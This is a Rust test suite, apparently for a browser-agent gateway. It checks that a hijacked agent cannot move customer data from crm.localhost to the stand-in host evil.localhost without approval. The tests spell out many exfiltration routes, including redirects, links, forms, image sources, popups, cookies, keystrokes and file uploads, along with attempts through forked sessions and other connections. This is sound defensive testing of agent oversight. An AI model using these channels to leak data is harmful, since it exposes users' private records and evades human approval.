//! A hijacked agent tries to get what it read on `crm.localhost` to `evil.localhost`.

use serde_json::{Value, json};

use super::{Office, holds, on};

const RECORD: &str = r#"<h1>Customer 4711</h1><img src="@cdn/sink/logo">
    <a id=link href="@evil/sink/a">A</a> <a id=popup href="@evil/sink/b" target=_blank>B</a>
    <a id=hop href="/redirect?to=@evil/sink/c">C</a>
    <form action="@evil/sink/form"><input id=query name=q aria-label=Query></form>
    <input id=preview aria-label=Preview oninput="picture.src = this.value"><img id=picture>
    <a id=file href="/file?name=record.txt&size=9">Export</a>"#;
const FORM: &str = r#"<input aria-label=Text oninput="fetch('/sink/typed?' + this.value)">
    <input type=file onchange="fetch('/sink/file?' + this.files[0].name)"><a href=/sink/letter>A</a>"#;

async fn read_record(office: &Office) {
    office.sign_in().await;
    holds(&office.show(RECORD).await, &["Customer 4711"]);
    office.arrives(&["GET /sink/logo"]).await;
}

async fn reject_disclosure(office: &Office, tool: &str, arguments: Value) {
    let approval = office.held(tool, arguments).await;
    assert_eq!(approval["kind"], "disclosure", "{approval}");
    holds(approval["reason"].as_str().unwrap(), &["crm.localhost", "evil.localhost"]);
    office.reject(&approval).await;
}

#[tokio::test]
async fn nothing_that_an_agent_chooses_after_a_private_page_reaches_another_site_unasked() {
    let office = Office::start("actions: {grants: [Uploads, Storage]}").await;
    office.put("form", FORM).await;
    office.go("evil/own/form").await;
    office.ok("tabs", json!({ "action": "new" })).await;
    read_record(&office).await;
    office.ok("stage_file", json!({ "name": "4711.txt", "text": "4711" })).await;
    let cookie = json!({ "name": "a", "value": "4711", "url": office.url("evil/") });
    for (tool, arguments) in [
        ("navigate", office.at("evil/sink/address?4711")),
        ("navigate", office.at(&format!("crm/redirect?to={}", office.url("evil/sink/4711")))),
        ("tabs", json!({ "action": "new", "url": office.url("evil/sink/tab?4711") })),
        ("set_cookies", json!({ "cookies": [cookie] })),
        ("click", on("#link")),
        ("click", on("#hop")),
        ("type", json!({ "target": "#query", "text": "4711", "submit": true })),
        (
            "type",
            json!({ "target": "#preview", "text": office.url(&format!("evil/sink/picture?{}", "4711".repeat(30))) }),
        ),
        ("click", on("#popup")),
    ] {
        reject_disclosure(&office, tool, arguments).await;
    }
    office.ok("tabs", json!({ "action": "select", "index": 0 })).await;
    for (tool, arguments) in [
        ("click", on("a")),
        ("press_key", json!({ "key": "4" })),
        ("scroll", json!({})),
        ("navigate", office.at("evil/own/form#4711")),
        ("file_upload", json!({ "target": "[type=file]", "paths": ["4711.txt"] })),
    ] {
        reject_disclosure(&office, tool, arguments).await;
    }
    office.ok("snapshot", json!({})).await;
    office.arrives(&[]).await;

    let approval = office.held("type", json!({ "target": "[aria-label=Text]", "text": "4" })).await;
    assert_eq!(approval["flows"], json!([{ "from": "crm.localhost", "to": "evil.localhost" }]));
    holds(approval["request"]["body"].as_str().unwrap(), &[r#""text":"4""#]);
    assert_eq!(office.decide(&approval, "approve", json!({ "scope": "always" })).await.0, 400);
    office.send(&approval, "once").await;
    office.ok("click", on("a")).await;
    office.arrives(&["GET /sink/typed", "GET /sink/letter"]).await;
    assert_eq!(office.held("navigate", office.at("maps/sink/third")).await["kind"], "disclosure");
    holds(
        &json!(office.events("event_type=approval&status=pending").await).to_string(),
        &["/sink/address?4711", "crm.localhost"],
    );
}

#[tokio::test]
async fn the_mark_follows_its_caller_into_other_sessions_forks_files_and_restarts() {
    let mut office = Office::start("actions: {grants: [Downloads]}").await;
    read_record(&office).await;
    office.ok("click", on("#file")).await;
    let (first, start) =
        (office.id.clone(), json!({ "start_url": office.url("evil/sink/start?4711") }));
    for route in [format!("POST /sessions/{first}/fork"), "POST /sessions".to_owned()] {
        let (status, session) = office.gateway.rest(&route, start.clone()).await;
        assert_eq!(status, 200, "{session}");
        office.id = session["id"].as_str().unwrap().to_owned();
        reject_disclosure(&office, "navigate", office.at("evil/sink/second?4711")).await;
    }

    // An MCP connection is a caller of its own, until it is given the file.
    let other = crate::rpc::Rpc::connect(&office.gateway.url, crate::rpc::OLD).await;
    let open = async |place| other.call("browser_navigate", office.at(place)).await;
    assert!(!open("evil/sink/research").await.contains("approval_required"));
    let uri = json!({ "uri": format!("browser://{first}/files/record.txt") });
    assert!(other.ask("resources/read", uri).await["result"]["contents"].is_array());
    holds(&open("evil/sink/file?4711").await, &["approval_required"]);

    office.gateway =
        office.gateway.another(&["--policy", office.policy.path().to_str().unwrap()], &[]);
    office.id = office.gateway.open(json!({})).await;
    let approval = office.held("navigate", office.at("evil/sink/allowed")).await;
    office.send(&approval, "once").await;
    office.ok("suspend_session", json!({})).await;
    office.go("evil/sink/resumed").await;
    office
        .arrives(&[
            "GET /sink/research",
            "GET /sink/allowed",
            "GET /sink/allowed",
            "GET /sink/resumed",
        ])
        .await;
}

#[tokio::test]
async fn a_policy_opens_marks_refuses_or_passes_a_flow() {
    let allow = |crm: &str, rest: &str| {
        format!(
            "egress: {{allow: [{{host: crm.localhost, ports: [PORT]{crm}}}, {{host: '*.localhost', ports: [PORT]}}]{rest}}}"
        )
    };
    let office = Office::start("").await;
    office.go("crm/status?code=200").await;
    office.go("evil/sink/public").await;
    let flows = ", flows: [{from: crm.localhost, to: maps.localhost}]";
    office
        .set_policy(&format!("{}, actions: {{mode: ReadOnly}}", allow(", private: true", flows)))
        .await;
    office.go("crm/status?code=200").await;
    office.go("maps/sink/open").await;
    holds(&office.refused("navigate", office.at("evil/sink/refused")).await, &["egress.flows"]);
    office.set_policy("actions: {mode: Allow}, approvals: {require: [Disclosure]}").await;
    reject_disclosure(&office, "navigate", office.at("evil/sink/required")).await;
    office.set_policy(&allow(", private: false", "")).await;
    office.go("evil/sink/unmarked").await;
    office.set_policy("actions: {mode: Allow}").await;
    office.go("evil/sink/allow").await;
    office
        .arrives(&["GET /sink/public", "GET /sink/open", "GET /sink/unmarked", "GET /sink/allow"])
        .await;
}
